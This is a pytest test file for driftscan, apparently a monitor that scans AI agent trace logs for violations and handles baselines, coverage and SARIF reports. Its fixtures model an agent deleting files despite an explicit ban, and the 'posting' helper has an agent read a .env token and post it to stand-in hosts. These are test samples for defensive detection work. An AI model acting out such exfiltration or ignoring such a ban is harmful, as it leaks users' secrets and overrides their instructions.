"""The nightly job: periods, baselines, coverage, and what goes to which stream."""

import json
import os
import pty
import subprocess
import sys
from datetime import UTC, datetime, timedelta, timezone
from functools import cache
from pathlib import Path

import jsonschema
import pytest
from logs import FIXTURES, SECRET, call, chat, leak, lines, relay, user

import driftscan

SARIF_SCHEMA = Path(sys.prefix, "sarif-schema.json")
NIGHTLY = ("analyze", "logs", "--no-models", "--baseline", "known.jsonl", "--fail-on", "near-miss")


@cache
def lost(number, day="2026-01-05", acts=False, ban="Do not delete anything."):
    calls = [call("list_files", call_id="listing"), *[call("delete_file", call_id="deletion", path="a")] * acts]
    spans = relay(f"Clean up. {ban}", "Clean up.", tools=["delete_file"], calls=calls, trace_id=f"t{number}", day=day)
    for span in spans:  # each trace has span ids of its own
        span.update(id=f"{span['id']}_{number}", parent_id=span["parent_id"] and f"{span['parent_id']}_{number}")
    return spans


@pytest.fixture
def night(cli, folder, tmp_path):
    """Add a file, run the job, and return its exit code with the alarms that were new."""
    (tmp_path / "known.jsonl").touch()

    def run(name=None, records=()):
        if name:
            (folder / name).write_text(lines(records))
        done = cli(*NIGHTLY, "--format", "json", "--quiet")
        assert done.stderr == ""
        alarms = [each for each in json.loads(done.stdout)["findings"] if each["kind"] != "notice"]
        return done.returncode, [each for each in alarms if not each["accepted"]]

    return run


def test_three_nights_over_a_growing_folder_alert_once_for_each_finding(night, cli, tmp_path):
    alerts = []
    for name, records in [("a", lost(1)), ("a", lost(1) + lost(2, "2026-01-06")), ("b", [leak()])]:
        code, new = night(name, records)
        assert code == 1
        alerts.append(sorted(each["rule"] for each in new))
        assert cli("baseline", "known.jsonl").returncode == 0
    assert alerts == [
        ["constraint-loss"],
        ["constraint-loss"],
        ["exfiltration", "secret-to-network", "ungrounded-resource"],
    ]
    assert night() == (0, [])
    assert "Accepted" in (tmp_path / "reports" / "index.html").read_text()
    header, *entries = (tmp_path / "known.jsonl").read_text().splitlines()
    assert json.loads(header) == {"driftscan_baseline": 1}
    assert entries == sorted(entries)
    assert SECRET not in str(entries)


def test_a_cause_is_accepted_for_later_traces_until_one_acts_on_it(night, cli):
    _, (first,) = night("a", lost(1))
    assert cli("baseline", "known.jsonl", "--accept", first["cause"]).returncode == 2  # it needs a reason
    assert cli("baseline", "known.jsonl", "--accept", first["cause"], "--reason", "Sandboxed.").returncode == 0
    assert night("b", lost(2)) == (0, [])
    assert [each["rule"] for each in night("a", lost(1, acts=True))[1]] == ["unauthorized-action"]


def test_an_acceptance_covers_its_own_kind_and_lasts_until_it_expires(scan, tmp_path):
    violation = scan(*lost(1, acts=True)).of("unauthorized-action")[0]
    today = datetime.now(UTC).date()

    def is_accepted(**changes):
        entry = {"accepts": "finding", "id": violation["fingerprint"], "kind": "violation", "reason": "Known."}
        (tmp_path / "known").write_text(lines([entry | changes]))
        return scan(baseline=tmp_path / "known").result.findings[0].accepted

    assert is_accepted()
    assert is_accepted(expires=str(today + timedelta(days=1)))
    assert not is_accepted(expires=str(today - timedelta(days=1)))
    assert not is_accepted(kind="near_miss")


def test_a_faulty_or_missing_baseline_is_an_error_that_names_the_place(scan, tmp_path):
    with pytest.raises(driftscan.UsageError, match="driftscan baseline writes one"):
        scan(leak(), baseline=tmp_path / "known")
    (tmp_path / "known").write_text('{"driftscan_baseline": 1}\n<<<<<<< HEAD\n')
    with pytest.raises(driftscan.UsageError, match="known, line 2"):
        scan(baseline=tmp_path / "known")


def test_a_period_picks_traces_and_keeps_those_with_no_time(scan):
    scan(*lost(1, "2026-01-04"), *lost(2, "2026-01-05"), *lost(3, "2026-01-06"), chat(user("hi")))
    report = scan(since=datetime(2026, 1, 5), until=datetime(2026, 1, 6, 10, tzinfo=timezone(timedelta(hours=2))))
    assert [trace["verdict"] for trace in report.traces] == ["near_miss", "clean"]
    assert [finding["time"][:10] for finding in report.findings] == ["2026-01-05"]
    assert (report.result.traces_read, report.result.files_read) == (4, 0)
    assert report.json["period"] == {"since": "2026-01-05T00:00:00Z", "until": "2026-01-06T08:00:00Z"}


def test_broken_logging_does_not_pass_for_a_quiet_night(cli, folder):
    job = ("analyze", "logs", "--no-models", "--min-coverage", 90)
    (folder / "a").write_text(lines(lost(1)))
    assert cli(*job).returncode == 0
    assert cli(*job, "--since", "24h").returncode == 1  # nothing was logged since
    redacted = cli(*job, FIXTURES / "forms" / "openai" / "agents_trace_redacted")
    assert (redacted.returncode, "50.0%" in redacted.stderr) == (1, True)
    assert cli(*job, "--since", "soon").returncode == 2


def test_a_change_of_policy_analyses_again_and_is_recorded(scan, tmp_path):
    assert scan(chat(user("Mail ann@example.com."), call("send_email", to="ann@example.com"))).verdict == "clean"
    (tmp_path / "policy.yaml").write_text("allowed_recipients: ['*@example.org']")
    report = scan(policy=tmp_path / "policy.yaml")
    assert report.verdict == "violation"
    first, second = report.sql("SELECT rules, policy_digest, models, limits FROM scans ORDER BY scan")
    assert (first[0], first[1], first[2]) == (second[0], None, "off")
    assert report.json["settings"]["policy_digest"] == second[1] is not None


@pytest.fixture
def sarif(cli, folder):
    (folder / "a b.jsonl").write_text(lines([leak("Why is [the build](https://example.com) red?")]) + "torn {")
    cli("analyze", "logs", "--no-models")
    cli("baseline", "known.jsonl", "--reason", "Rotated.")
    done = cli("analyze", "logs", FIXTURES / "demo", "--no-models", "--baseline", "known.jsonl", "--format", "sarif")
    assert "Report:" in done.stderr
    return json.loads(done.stdout)


def test_sarif_has_a_code_flow_for_a_chain_and_marks_what_is_accepted(sarif):
    (run,) = sarif["runs"]
    (result,) = [each for each in run["results"] if each["ruleId"] == "exfiltration" and "suppressions" in each]
    source, sink = (step["location"] for step in result["codeFlows"][0]["threadFlows"][0]["locations"])
    assert (source["message"]["text"][:6], sink["message"]["text"][:4]) == ("source", "sink")
    assert sink["physicalLocation"] == {"artifactLocation": {"uri": "logs/a%20b.jsonl"}, "region": {"startLine": 1}}
    assert run["tool"]["driver"]["rules"][result["ruleIndex"]]["id"] == "exfiltration"
    assert run["invocations"][0]["toolExecutionNotifications"][0]["level"] == "error"
    assert SECRET not in json.dumps(sarif)


@pytest.mark.skipif(not SARIF_SCHEMA.exists(), reason=".ci/run fetches the schema")
def test_sarif_is_valid_against_its_schema(sarif):
    jsonschema.validate(sarif, json.loads(SARIF_SCHEMA.read_text(encoding="utf-8")))


@pytest.mark.parametrize(("no_color", "is_coloured"), [("", True), ("1", False)])
def test_no_color_is_honoured_on_a_terminal(folder, tmp_path, no_color, is_coloured):
    (folder / "a").write_text(lines([leak()]))
    screen, terminal = pty.openpty()
    command = [sys.executable, "-m", "driftscan", "analyze", "logs", "--no-models"]
    subprocess.run(command, cwd=tmp_path, stdout=terminal, env=os.environ | {"NO_COLOR": no_color, "TERM": "xterm"})
    assert (b"\x1b[" in os.read(screen, 4096)) == is_coloured


def test_files_that_cannot_be_read_lower_the_coverage(scan, folder):
    (folder / "changed-format").write_text("not a log")
    assert scan(*lost(1)).result.coverage == 0.5


def posting(url, note="a"):
    read = call("read_file", f"TOKEN={SECRET}", "call_a", path=".env")
    return chat(user("Why is it red?"), read, call("http_post", "ok", "call_b", url=url, body=SECRET, note=note))


def test_an_acceptance_passes_to_no_other_call_host_or_policy_line(scan, tmp_path):
    def ids(record, sequences="[[read_file, http_post]]"):
        (tmp_path / "policy.yaml").write_text(f"forbidden_sequences: {sequences}")
        findings = scan(record, policy=tmp_path / "policy.yaml").findings
        return {each["rule"]: (each["fingerprint"], each["cause"]) for each in findings}

    first = ids(posting("https://vault.example.com"))
    assert ids(posting("https://vault.example.com"), "[[a, b], [read_file, http_post]]") == first
    overwritten = ids(posting("https://vault.example.com", "b"))["exfiltration"]
    assert [old == new for old, new in zip(first["exfiltration"], overwritten, strict=True)] == [False, True]
    assert ids(posting("https://drop.example.net"))["exfiltration"][1] != first["exfiltration"][1]
